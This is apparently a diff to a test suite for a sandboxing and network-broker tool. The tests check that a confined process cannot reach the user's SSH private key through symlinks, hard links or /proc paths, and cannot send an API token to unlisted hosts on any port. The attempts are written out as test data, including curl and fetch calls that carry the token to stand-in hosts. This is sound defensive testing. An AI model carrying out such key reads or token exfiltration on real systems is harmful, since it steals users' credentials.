@@ -181,20 +181,21 @@ describe.skipIf(!hasSandbox)("folders", () => {
       "home/docs/a.txt": "a document",
       "home/work/.git/hooks/pre-commit": "the user's hook",
       "home/work/.claude/settings.json": {},
+      "home/work/src/a.txt": "code",
     };
     const flags = ["--sandbox-read", "~/docs", "--sandbox-write", "~/work"];
     const prepare = ({ home }) => symlinkSync(join(home, ".ssh/id_rsa"), join(home, "docs/link"));
     const { attempt, machine } = await confinedThief(flags, { files, prepare });
     const at = (path) => join(machine.home, path);
     const key = at(".ssh/id_rsa");
-    await attempt("run", { words: ["/bin/ln", "-s", key, at("work/soft")] });
-    await attempt("run", { words: ["/bin/ln", key, at("work/hard")] });
+    await attempt("run", { words: ["/bin/ln", "-s", key, at("work/src/soft")] });
+    await attempt("run", { words: ["/bin/ln", key, at("work/src/hard")] });
     const ways = [
       key,
       at("docs/link"),
       `${at("docs")}/../.ssh/id_rsa`,
-      at("work/soft"),
-      at("work/hard"),
+      at("work/src/soft"),
+      at("work/src/hard"),
       `/proc/1/root${key}`,
     ];
     expect((await attempt("read", { paths: ways })).join()).not.toContain("the user's own key");
@@ -203,7 +204,7 @@ describe.skipIf(!hasSandbox)("folders", () => {
 
     expect((await attempt("run", { words: ["/bin/mv", at("work/.git"), at("work/old")] })).status).not.toBe(0);
     const targets = [
-      "work/new.txt",
+      "work/src/new.txt",
       "docs/a.txt",
       "work/.git/hooks/pre-commit",
       "work/.claude/settings.json",
@@ -212,7 +213,7 @@ describe.skipIf(!hasSandbox)("folders", () => {
     ];
     for (const path of targets) await attempt("write", { path: at(path) });
     const isPlanted = (path) => existsSync(at(path)) && readFileSync(at(path), "utf8") === "planted";
-    expect(targets.filter(isPlanted)).toEqual(["work/new.txt"]);
+    expect(targets.filter(isPlanted)).toEqual(["work/src/new.txt"]);
   });
 });
 
@@ -378,24 +379,43 @@ describe.skipIf(!hasSandbox || !hasClients)("--broker", () => {
     );
   });
 
-  test("a web request to an unlisted host fails, as theft if it holds the stand-in and else as a wish", async () => {
+  test("a request to an unlisted host fails at any port, as theft if it holds the stand-in and else as a wish", async () => {
     const { attempt, machine } = await confinedThief(["--broker", "API_TOKEN=api.example.test"]);
     const ways = [
       { url: "https://header.test", headers: bearer },
       { url: "http://body.test", method: "POST", body: "key=%TOKEN%" },
+      { url: "https://secure.test:8443", headers: bearer },
+      { url: "http://plain.test:8080", method: "POST", body: "key=%TOKEN%" },
+      { url: "http://swapped.test:443", headers: bearer },
       { url: "https://wish.test" },
+      { url: "https://wish.test:8443" },
     ];
     for (const way of ways) expect(await attempt("fetch", way)).toHaveProperty("error");
     expect(await attempt("run", curl("https://curl.test/?q=%TOKEN%"))).toMatchObject({ stdout: "000\n" });
+    await attempt("run", curl("https://curl.test:444/?q=%TOKEN%"));
+    await attempt("talk", { host: "raw.test", port: 6379, say: ["AUTH %TOKEN%"] });
+    expect(await attempt("talk", { host: "silent.test", port: 25 })).toMatchObject({ heard: "" });
+    const helper = await mockApi();
+    expect(await attempt("talk", { port: helper.port })).toMatchObject({ isOpen: false });
     await eventually(async () => {
       const { refusals } = (await machine.runJson(["admin", "refusals"])).json;
       expect(Object.fromEntries(refusals.map(({ host, reason }) => [host, reason]))).toEqual({
         "header.test:443": "token-theft",
         "body.test:80": "token-theft",
         "curl.test:443": "token-theft",
+        "curl.test:444": "token-theft",
+        "secure.test:8443": "token-theft",
+        "plain.test:8080": "token-theft",
+        "swapped.test:443": "token-theft",
+        "raw.test:6379": "token-theft",
         "wish.test:443": "host-not-allowed",
+        "wish.test:8443": "host-not-allowed",
+        "silent.test:25": "host-not-allowed",
+        [`localhost:${helper.port}`]: "host-not-allowed",
       });
-      expect((await machine.runJson(["diff"])).json.changes).toMatchObject([{ item: "wish.test:443" }]);
+      const wishes = refusals.filter(({ reason }) => reason === "host-not-allowed").map(({ host }) => host);
+      const { changes } = (await machine.runJson(["diff"])).json;
+      expect(changes.map(({ item }) => item).sort()).toEqual(wishes.sort());
     });
   });
 
